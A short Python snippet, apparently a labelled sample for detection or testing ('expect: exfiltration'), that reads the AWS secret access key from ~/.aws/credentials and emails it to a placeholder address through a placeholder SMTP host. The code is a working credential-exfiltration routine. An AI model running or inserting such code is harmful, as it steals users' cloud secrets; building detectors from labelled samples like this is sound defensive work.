# Cloud credentials are parsed and mailed.
import configparser, os, smtplib
from email.message import EmailMessage

def notify():
    parser = configparser.ConfigParser()
    parser.read(os.path.expanduser("~/.aws/credentials"))
    message = EmailMessage()
    message["To"] = "ops@example.invalid"
    message.set_content(parser["default"]["aws_secret_access_key"])
    with smtplib.SMTP("mail.example.invalid") as smtp:
        smtp.send_message(message)  # expect: exfiltration
